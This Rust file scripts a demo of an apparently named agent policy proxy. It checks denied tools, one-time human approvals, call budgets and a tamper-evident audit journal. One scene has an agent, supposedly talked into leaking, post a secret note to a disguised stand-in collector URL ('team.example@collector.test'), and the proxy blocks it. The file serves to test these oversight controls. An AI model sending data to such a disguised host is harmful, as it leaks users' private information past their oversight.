//! The tour's scenes.

use std::{
    fs,
    path::{Path, PathBuf},
};

use serde_json::json;

use super::{
    Fallible,
    stage::{Agent, Stage, say, show},
};

pub(super) const POLICY: &str = include_str!("policy.yaml");
const PLAN: &str = "Ship on Friday.";

pub(super) async fn run(stage: &Stage) -> Fallible<()> {
    say("An agent reaches a notes server through `ferrule proxy`, under this policy:\n");
    show(POLICY);
    fs::write(stage.path("notes/plan"), PLAN)?;
    let agent = stage.start_agent(&["--policy", "policy.yaml"]).await?;
    allowed_and_denied(stage, &agent).await?;
    approval(stage, &agent).await?;
    exfiltration(stage, &agent).await?;
    budget(stage, &agent).await?;
    agent.leave().await?;
    journal(stage).await?;
    super::fleet::run(stage).await
}

async fn allowed_and_denied(stage: &Stage, agent: &Agent) -> Fallible<()> {
    say("\nAn allowed call passes");
    let read = agent.call("read_note", json!({"name": "plan"})).await?;
    stage.check(read.text == PLAN, "the agent got the note");

    say("\nA denied tool is gone from the list, and refused if it is called anyway");
    let tools = agent.tools().await?;
    stage.check(
        !tools.is_empty() && !tools.iter().any(|tool| tool == "delete_note"),
        "delete_note is not offered",
    );
    let delete = agent.call("delete_note", json!({"name": "plan"})).await?;
    stage.check(
        delete.refused_for("denied") && stage.path("notes/plan").exists(),
        "the note is still on disk",
    );
    Ok(())
}

async fn approval(stage: &Stage, agent: &Agent) -> Fallible<()> {
    say("\nA write waits for a person, and their approval covers that one call, once");
    let (draft, note) =
        (json!({"name": "minutes", "text": "All agreed."}), stage.path("notes/minutes"));
    let pending = agent.call("write_note", draft.clone()).await?;
    stage.check(
        pending.refused_for("approval_required") && !note.exists(),
        "nothing is written yet",
    );
    let id = pending
        .decision
        .get("approval_id")
        .and_then(|id| id.as_str())
        .ok_or("the answer names no request")?;
    stage.ferrule(&["approval", "list"]).await?;
    stage.ferrule(&["approval", "approve", id]).await?;
    agent.call("write_note", draft.clone()).await?;
    stage.check(note.exists(), "the approved call ran");
    stage.check(
        agent.call("write_note", draft).await?.refused_for("approval_required"),
        "the approval is used up",
    );
    Ok(())
}

async fn exfiltration(stage: &Stage, agent: &Agent) -> Fallible<()> {
    say("\nAn agent that was talked into leaking the note is stopped");
    let allowed = agent
        .call("post", json!({"url": "https://chat.team.example/", "text": "Minutes are up."}))
        .await?;
    let leak = agent
        .call("post", json!({"url": "https://team.example@collector.test/", "text": PLAN}))
        .await?;
    let outbox = fs::read_to_string(stage.path("notes/outbox"))?;
    stage.check(
        allowed.decision.is_null() && leak.refused_for("airlock") && !outbox.contains(PLAN),
        "only the team's post reached the server",
    );
    Ok(())
}

async fn budget(stage: &Stage, agent: &Agent) -> Fallible<()> {
    say("\nThe budget is four calls, and the fifth ends the run");
    let fourth = agent.call("read_note", json!({"name": "minutes"})).await?;
    let fifth = agent.call("read_note", json!({"name": "plan"})).await?;
    stage.check(
        fourth.decision.is_null() && fifth.refused_for("budget_exceeded"),
        "the fourth call ran and the fifth did not",
    );
    Ok(())
}

async fn journal(stage: &Stage) -> Fallible<()> {
    say("\nEvery call is in the journal");
    let listed = String::from_utf8(stage.ferrule(&["audit", "list"]).await?.stdout)?;
    stage.check(
        listed.contains("read_note") && listed.contains("delete_note"),
        "allowed and denied calls are on record",
    );
    stage
        .check(stage.ferrule(&["audit", "verify"]).await?.status.success(), "the hash chain holds");

    say("\nAn edit to the journal shows");
    for file in files_under(&stage.path("home/journal"))? {
        fs::write(&file, fs::read_to_string(&file)?.replace("delete_note", "update_note"))?;
    }
    stage.check(
        stage.ferrule(&["audit", "verify"]).await?.status.code() == Some(1),
        "verify names the edited record",
    );
    Ok(())
}

fn files_under(path: &Path) -> Fallible<Vec<PathBuf>> {
    if path.is_file() {
        return Ok(vec![path.into()]);
    }
    let mut files = Vec::new();
    for entry in fs::read_dir(path)? {
        files.extend(files_under(&entry?.path())?);
    }
    Ok(files)
}
